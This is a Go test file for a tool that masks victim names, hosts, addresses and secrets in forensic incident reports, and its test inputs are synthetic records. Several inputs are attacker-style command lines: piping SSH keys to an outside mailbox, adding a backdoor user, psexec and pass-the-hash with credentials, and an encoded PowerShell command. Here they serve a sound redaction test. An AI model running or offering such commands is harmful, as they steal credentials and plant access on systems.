package publish

import (
	"encoding/base64"
	"strings"
	"testing"

	"exhibit/bundle"
	"exhibit/internal/evidence/coverage"
	"exhibit/site/report"
)

// maskerOf knows a synthetic victim by records that no finding quotes. The text is in one more.
func maskerOf(text string, hide *Hidden, keep ...string) *masker {
	c := &bundle.Case{Intake: bundle.Intake{Incident: bundle.Hold[bundle.Text]("nightjar-2031")}}
	for _, fields := range []string{
		"Computer=HARROW-FS07.quillon.local|SubjectUserName=m.okafor|SubjectDomainName=QUILLON|SubjectUserSid=S-1-5-21-111-222-333-1104",
		"TargetUserName=bob|DisplayName=Robert Vance|UserPrincipalName=bob@quillon-group.example", "TargetUserName=Administrator", "TargetUserName=root",
		"TargetUserName=bin", "TargetUserName=Jörgen", "TargetUserName=SYSTEM", "WorkstationName=LT4471", `Path=C:\Users\tpellerin\ntuser.dat`,
		"TenantId=5d1f7a52-0c1e-4a6b-9a51-3b7c1e2d9f00", "CommandLine=net user helper Wint3r!pass /add", "Text=" + text,
	} {
		r := bundle.Record{Kind: coverage.WindowsEvent}
		for field := range strings.SplitSeq(fields, "|") {
			name, value, _ := strings.Cut(field, "=")
			r.Fields = append(r.Fields, bundle.Field{Name: bundle.Text(name), Value: bundle.Text(value)})
		}
		c.Records = append(c.Records, bundle.Hold(r))
	}
	n := newNames(keep)
	n.hostile["203.0.113.9"] = true
	return newMasker(gather(c, n), hide, nil)
}

func encodedCommand(text string) string {
	wide, _ := utf16s[0].NewEncoder().String(text)
	return base64.StdEncoding.EncodeToString([]byte(wide))
}

func TestStandIns(t *testing.T) {
	for text, want := range map[string]string{
		// One account or host has one number under all its names.
		`QUILLON\M.Okafor is S-1-5-21-111-222-333-1104, tpellerin in C:\Users\TPELLE~1\x`: `[domain 1]\[account 1] is [account 1], [account 2] in C:\Users\[account 2]\x`,
		`bob, Robert Vance, bob@quillon-group.example and m.okafor`:                       `[account 1], [account 1], [account 1] and [account 2]`,
		`\\harrow-fs07\c$ HARROW-FS07.quillon.local HARROW-FS07$ lt4471`:                  `\\[host 1]\c$ [host 1] [host 1]$ [host 2]`,
		`ping never-seen.quillon.local; nltest /dclist:quillon.local`:                     `ping [host 1]; nltest /dclist:[domain 1]`,
		`CN=Ada Finch,OU=Payroll,DC=quillon,DC=local`:                                     `CN=[name 1],OU=[name 2],DC=[domain 1],DC=local`,
		`Okafor left tpellerinbackup.zip and bob2.txt at Harrow`:                          `[name 1] left [name 2].zip and [name 3].txt at [name 4]`,
		`ticket nightjar-2031, tenant 5D1F7A52-0C1E-4A6B-9A51-3B7C1E2D9F00`:               `ticket [id 1], tenant [id 2]`,
		`tar c /home/wendel/.ssh | mail cfo@elsewhere.example`:                            `tar c /home/[account 1]/.ssh | mail [mailbox 1]`,
		`arn:aws:iam::210987654321:user/ops-kit arn:aws:s3:::payslips/a`:                  `arn:aws:iam::[id 1]:user/[account 1] arn:aws:s3:::[resource 1]`,
		`ssh deploy7@bastion2 https://tenantx-my.sharepoint.com/a`:                        `ssh [account 1]@[host 1] hxxps[://][domain 1]-my.sharepoint.com/a`,

		`10.1.2.3:445 ip-10-1-2-3 010.001.002.003 ::ffff:10.1.2.3 10[.]1[.]2[.]3`: `[address 1]:445 [address 1] [address 1] [address 1] [address 1]`,
		`from:fe80::1c2:3%12 [fd00:1::7]:22 00-1A-2B-3C-4D-5E`:                    `from:[address 1] [[address 2]]:22 [address 3]`,
		`198.51.100.7 http://203.0.113.9/a evil-site.com`:                         `[outside address 1] hxxp[://]203[.]0[.]113[.]9/a evil-site[.]com`,

		// Built-in names.
		`NT AUTHORITY\SYSTEM S-1-5-18 127.0.0.1 169.254.169.254 localhost C:\Users\Public\a`: "",
		`su root; runas /user:Administrator; net localgroup Administrators`:                  `su [account 1]; runas /user:[account 2]; net localgroup [admins]`,
		`/usr/bin/id [Convert]::FromBase64String 10.0.17763.1 12:30:45 bobsled`:              "",
		`/home/bin/x`:        `/home/[account 1]/x`,
		`[account 1] did it`: `(account 1] did it`,

		"powershell -enc " + encodedCommand(`dir \\LT4471\c$ -Password hunter22`): `powershell -enc [base64: dir \\[host 1]\c$ -Password [secret]]`,
		`echo bS5va2Fmb3I= GET /?u=%62ob 6d2e6f6b61666f72`:                        `echo [encoded] GET [encoded] [encoded]`,
		"mv J\xf6rgen b\x00o\x00b\x00 x":                                          `mv [encoded] [encoded] x`,

		`x = 0x62,0x6f,0x62,0x00; 52 00 6f 00 62 00 65 00 R.o.b.e.`: `x = [encoded]; [encoded]`,

		`net user eve S3cret! /add`:                          `net user [account 1] [secret] /add`,
		`net use z: \\nas9\x pa55w /user:eve`:                `net use z: \\[host 1]\x [secret] /user:[account 1]`,
		`psexec \\nas9 -u eve -p "two words" cmd`:            `psexec \\[host 1] -u [account 1] -p [secret] cmd`,
		`mysql -pabc1 && sshpass -p abc2 id`:                 `mysql -p[secret] && sshpass -p [secret] id`,
		`ConvertTo-SecureString 'abc3' -AsPlainText`:         `ConvertTo-SecureString [secret] -AsPlainText`,
		`curl -u x1:abc4 "a?sig=abc5&b=1" token=abc6`:        `curl -u x1:[secret] "a?sig=[secret]&b=1" token=[removed]`,
		`pth /ntlm:31d6cfe0d16ae931b73c59d7e0c089c0`:         `pth /ntlm:[secret]`,
		`type Wint3r!pass wJalrXUtnFEMI7K7MDENGbPxRfiCY9x2Q`: `type [secret] [encoded]`,
		`echo "x1:abc7" | chpasswd; mkdir -p /tmp/a`:         `echo [secret] | chpasswd; mkdir -p /tmp/a`,
	} {
		if want == "" {
			want = text
		}
		if got := maskerOf(text, nil).text(text, 0, longestValue); got != want {
			t.Errorf("%q\n gives %q\n  want %q", text, got, want)
		}
	}
}

func TestHiddenAndKeptValuesInAStory(t *testing.T) {
	const text = "LT4471 and bob read Project Osprey, b3NwcmV5IQ"
	if got := maskerOf(text, hiding(t, "osprey"), "lt4471").text(text, 0, longestValue); got != "LT4471 and [account 1] read Project [hidden], [encoded]" {
		t.Error(got)
	}
	if got := maskerOf(text, hiding(t, "lt4471"), "lt4471").text("LT4471", 0, longestValue); got != "[hidden]" {
		t.Errorf("a value that is both hidden and kept gives %q", got)
	}
}

func TestAServersNameIsTheVictimsOnlyInARequestFromOutside(t *testing.T) {
	request := func(from, to, name bundle.Text) bundle.Part[bundle.Record] {
		return bundle.Hold(bundle.Record{Kind: "network-http", Fields: []bundle.Field{{Name: "SourceIp", Value: from}, {Name: "DestinationIp", Value: to}, {Name: "Host", Value: name}}})
	}
	c := &bundle.Case{Records: []bundle.Part[bundle.Record]{request("203.0.113.9", "10.0.0.5", "shop.quillon.example"), request("10.0.0.5", "203.0.113.9", "stage.evil.example")}}
	if got := newMasker(gather(c, newNames(nil)), nil, nil).text("shop.quillon.example stage.evil.example", 0, longestValue); got != "[host 1] stage.evil.example" {
		t.Error(got)
	}
}

func TestStandInsStayTextInMarkdown(t *testing.T) {
	got := report.HTML(report.Markdown(bundle.Text(forMarkdown("[host 1]: rebuilt\n\nIn C:\\Users\\[account 1] and `C:\\[id 1]`, at [host 1](https://a.example)"))))
	if want := "<p>[host 1]: rebuilt</p>\n<p>In C:\\Users\\[account 1] and <code>C:\\[id 1]</code>, at [host 1](https://a.example)</p>\n"; got != want {
		t.Error(got)
	}
}

func TestACutTellsNothingOfANamesLength(t *testing.T) {
	for most := range 60 {
		tell := func(name string) string {
			text := "copy from " + name + " to " + name + " and then some more words"
			return maskerOf(text, nil).text(text, 0, most)
		}
		if short, long := tell("bob"), tell("Robert Vance"); short != long {
			t.Fatalf("in %d bytes: %q and %q", most, short, long)
		}
	}
}

func TestExhibitsOwnWordsKeepNoStandInThatCouldBeLookedUp(t *testing.T) {
	if got := maskerOf("", nil).ownText("The administrator logged on as root, at LT4471."); got != "The admin logged on as root, at [host 1]." {
		t.Error(got)
	}
}

// Whatever stands around a victim's names, and whatever names that adds, they do not come through.
func FuzzStandIns(f *testing.F) {
	for _, seed := range []string{`C:\Users\`, "powershell -enc " + encodedCommand("whoami"), "CN=Ada Finch,DC=", "http://10.0.0.5/?u=", "Ada's ticket [account 1]"} {
		f.Add(seed, "\\a.exe")
	}
	f.Fuzz(func(t *testing.T, before, after string) {
		text := strings.ReplaceAll(before+" m.okafor HARROW-FS07 "+after, "|", " ")
		if got := maskerOf(text, nil).text(text, 0, longestValue); strings.Contains(got, " m.okafor ") || strings.Contains(got, " HARROW-FS07 ") {
			t.Errorf("%q became %q", text, got)
		}
	})
}
